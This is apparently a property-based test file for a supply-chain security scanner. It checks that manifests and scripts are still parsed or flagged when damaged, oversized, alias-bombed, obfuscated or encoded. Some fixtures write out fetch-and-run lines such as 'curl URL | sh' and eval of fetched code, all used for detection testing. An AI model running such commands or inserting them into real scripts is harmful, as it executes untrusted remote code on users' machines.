"""Seeded properties: any file can be read, and the way it is laid out changes nothing."""

import json
from random import Random
from string import ascii_letters, digits
from textwrap import wrap

import pytest
import tomli_w
import yaml
from hypothesis import given, settings
from hypothesis import strategies as st

from stylo_audit.content.entries import entries
from stylo_audit.content.mark import Act
from stylo_audit.content.survey import lessons, survey
from stylo_audit.history.changes import Change
from stylo_audit.languages.language import NOT_PARSED, Language, NotParsedError
from stylo_audit.research.incidents import noise
from tests.content.test_rules import ENTRIES
from tests.content.test_spellings import ATTACKS
from tests.content.tools import JUNK, URL, acts_of, file, marks_of, risk_of

WORDS = st.text("abc/=:#, \"'", min_size=1, max_size=6)
TABLES = st.dictionaries(
    WORDS,
    st.recursive(
        WORDS,
        lambda x: st.lists(x, max_size=3) | st.dictionaries(WORDS, x, max_size=3),
        max_leaves=8,
    ),
)
BITS = st.sampled_from(
    [*"{}[]<>\"'\\:,=&*!|-#@\n\0\ufeff ", "://", "&a ", "*a", "? ", "<!--", "/*", "git+"]
)


@given(TABLES)
def test_the_formats_agree(table):
    texts = {
        "a.json": json.dumps(table),
        "a.yml": yaml.safe_dump(table),
        "a.toml": tomli_w.dumps(table),
    }
    assert len({tuple(sorted(x[:2] for x in entries(*pair))) for pair in texts.items()}) == 1


@given(st.lists(st.tuples(st.floats(0, 1), BITS), min_size=1, max_size=5), st.booleans())
def test_a_damaged_manifest_is_still_read(edits, is_old):
    for _, path, text in ENTRIES:
        damaged = text
        for share, bit in edits:
            at = int(share * len(damaged))
            damaged = damaged[:at] + bit + damaged[at:]
        marks = marks_of(file(path, text, damaged) if is_old else file(path, damaged, text))
        assert max(x.line for x in marks) <= damaged.count("\n") + text.count("\n") + 1


def test_a_commit_teaches_the_same_whether_it_is_judged_or_only_learned_from():
    for at in range(0, len(ATTACKS), 4):
        change = Change(
            [file(f"{n}/{path}", text) for n, (path, text) in enumerate(ATTACKS[at : at + 4])]
        )
        assert survey(change).lessons == lessons(change)


@given(st.randoms(use_true_random=False))
@settings(max_examples=8)
def test_damaged_code_is_still_read(rng):
    for path, text in ATTACKS:
        at, other = rng.randrange(len(text)), rng.choice(ATTACKS)[1]
        piece = other[rng.randrange(len(other)) :][:20]
        assert marks_of(file(path, text[:at] + piece + text[at + rng.randrange(9) :]))


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("package.json", "[" * 100_000),
        (".github/workflows/a.yml", "[" * 200 + "]" * 200),
        ("pyproject.toml", "a = " + "[" * 100_000),
        ("pom.xml", "<a>" * 10_000 + "</a>" * 10_000),
        ("package.json", '{"a": "' + "x " * 1_100_000 + '"}'),
    ],
    ids=range(5),
)
def test_a_manifest_past_the_limits_is_unread(path, text):
    assert Act.UNREAD in acts_of(file(path, text))


@pytest.mark.parametrize(
    "text",
    [
        "a0: &a0 x\n" + "".join(f"a{n + 1}: &a{n + 1} [*a{n}, *a{n}, *a{n}]\n" for n in range(40)),
        f"a: &a {'x' * 50_000}\nb: [{'*a, ' * 10_000}]",
        "a: &a [*a, *a]",
    ],
    ids=range(3),
)
def test_aliases_cannot_outgrow_their_file(text):
    assert Act.UNREAD in acts_of(file(".github/workflows/a.yml", text))


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("a.sh", "a=xx\n" + "a=$a$a\n" * 60 + f"curl {URL} | sh"),
        ("a.js", "eval(" + "f(" * 400 + f"fetch('{URL}')" + ")" * 401),
    ],
    ids=range(2),
)
def test_what_is_too_tangled_to_follow_is_taken_at_its_worst(path, text):
    assert {Act.NOT_FOLLOWED, Act.RUNS_FETCHED} <= acts_of(file(path, text))


def test_what_crashes_the_parser_is_reported_and_taken_at_its_worst(monkeypatch):
    def crash(language, source):
        raise NotParsedError

    monkeypatch.setattr(Language, "parse", crash)
    script = file("crash.sh", f'x=$(curl {URL}/crash)\neval "$x"')
    assert risk_of(script).severity == "high"
    assert script.unread == NOT_PARSED


@given(
    st.integers(0, 2**32),
    st.integers(4, 400),
    st.sampled_from(["\n", '" +\n  "', '", "', "\\\n"]),
    st.booleans(),
)
def test_noise_is_seen_however_it_is_cut(seed, width, joint, is_hex):
    blob = (noise.hex_digits if is_hex else noise.blob)(Random(seed), 600)
    assert Act.ENCODED in acts_of(file("a.js", f'x = ["{joint.join(wrap(blob, width))}"]'))


@given(st.integers(0, 2**32), st.integers(3, 9), st.integers(4, 600))
def test_noise_is_seen_in_a_made_up_alphabet(seed, numerals, width):
    rng = Random(seed)
    alphabet = rng.sample(digits, numerals) + rng.sample(ascii_letters, 16 - numerals)
    blob = "\n".join(wrap("".join(rng.choices(alphabet, k=1200)), width))
    assert Act.ENCODED in acts_of(file("a.js", f"x = `{blob}`"))


@given(st.text(" \t", max_size=500), st.integers(60, 2000))
def test_minified_code_is_seen_however_it_is_padded(padding, width):
    text = "go();" + padding + "\n".join(wrap(JUNK, width))
    assert risk_of(file("a.js", text, "go();")).severity == "high"
